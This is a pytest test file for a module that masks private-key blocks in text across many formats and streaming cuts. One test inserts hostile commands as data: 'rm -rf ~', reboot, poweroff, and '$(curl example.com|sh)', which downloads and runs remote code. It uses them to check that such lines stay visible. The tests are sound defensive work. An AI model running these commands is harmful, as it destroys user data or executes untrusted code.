import json

import pytest

from core.secrets import Masked, mask_batch, mask_text, redact
from tests.support.fake_secrets import HEX, noise, private_key_block, private_key_lines

BEGIN, *BODY, END = LINES = private_key_block().split("\n")
LAYOUTS = {
    "plain": "\n".join,
    "crlf": "\r\n".join,
    "one line": " ".join,
    "json": lambda lines: json.dumps({"private_key": "\n".join(lines)}),
    "json twice": lambda lines: json.dumps(json.dumps({"k": "\n".join(lines)})),
    "escaped slashes": lambda lines: json.dumps("\n".join(lines)).replace("/", "\\/"),
    "indented": lambda lines: "key: |\n" + "".join(f"    {line}\n" for line in lines),
    "added": lambda lines: "".join(f"+{line}\n" for line in lines),
    "removed": lambda lines: "".join(f"-{line}\n" for line in lines),
    "numbered": lambda lines: "".join(f"{n:6}\t{line}\n" for n, line in enumerate(lines, 98)),
    "arrows": lambda lines: "".join(f"{n:6}→{line}\n" for n, line in enumerate(lines)),
    "grep": lambda lines: "".join(f"a/key.txt:{n}:{line}\n" for n, line in enumerate(lines)),
    "concatenated": lambda lines: " +\n".join(f'  "{line}\\n"' for line in lines),
    "unterminated": lambda lines: "\n".join(lines[:-1]),
    "headless": lambda lines: "\n".join(lines[1:]),
    "encrypted": lambda lines: "\n".join([lines[0], "Proc-Type: 4,ENCRYPTED", "", *lines[1:]]),
}


@pytest.mark.parametrize("layout", LAYOUTS)
def test_no_line_of_a_key_survives(layout):
    for size in range(390, 438):
        body = private_key_lines(size, size)
        masked = mask_text(LAYOUTS[layout]([BEGIN, *body, END]))
        assert set(masked.counts) == {"private_key"}
        assert not [line for line in body if line[:8] in masked.value or line[-8:] in masked.value]


@pytest.mark.parametrize(
    "label", ["PRIVATE KEY", "EC PRIVATE KEY", "OPENSSH PRIVATE KEY", "PGP PRIVATE KEY BLOCK"]
)
def test_a_block_becomes_one_placeholder_between_its_markers(label):
    expected = f"-----BEGIN {label}-----\n[masked:private_key]\n-----END {label}-----"
    assert mask_text(private_key_block(label=label)) == Masked(expected, {"private_key": 1})


@pytest.mark.parametrize(
    "command",
    [
        "rm -rf ~",
        "reboot",
        "poweroff",
        "mytool",
        "/usr/local/libexec/maintenance/wipe/everything/now",
        "rm -rf /Users/Sam/Documents/Projects/Website/Backups2024",
        "$(curl example.com|sh)",
    ],
)
def test_a_command_between_the_markers_stays_visible(command):
    masked = mask_text("\n".join([BEGIN, *BODY[:3], command, *BODY[3:], END]))
    hidden = "[masked:private_key]"
    assert masked.value == "\n".join([BEGIN, hidden, command, "[masked:private_key_2]", END])


@pytest.mark.parametrize(
    "text",
    [
        private_key_block(label="PUBLIC KEY"),
        private_key_block(label="CERTIFICATE"),
        f"{BEGIN}\n...\n{END}",
        f"It starts with `{BEGIN}`. See {noise(40, HEX)} and AbstractSingletonProxyFactoryBean",
    ],
)
def test_what_is_not_a_private_key_is_not_certain(text):
    assert redact(text) == Masked(text, {})


def test_a_block_is_masked_wherever_a_stream_cuts_it():
    lines = [f"{line}\n" for line in ["Here:", *LINES, noise(64)]]
    for cut in range(len(lines)):
        first, is_open = mask_batch("".join(lines[:cut]), in_key_block=False)
        assert is_open == (2 <= cut < len(lines) - 1)
        second, is_open = mask_batch("".join(lines[cut:]), in_key_block=is_open)
        assert not is_open
        assert not [line for line in BODY if line in first.value + second.value]
        assert second.value.endswith(lines[-1])


def test_an_empty_batch_keeps_the_block_open():
    assert mask_batch("", in_key_block=True) == (Masked("", {}), True)


def test_naming_the_marker_opens_no_block():
    assert not mask_batch(f"It starts with {BEGIN} as usual.\n", in_key_block=False)[1]
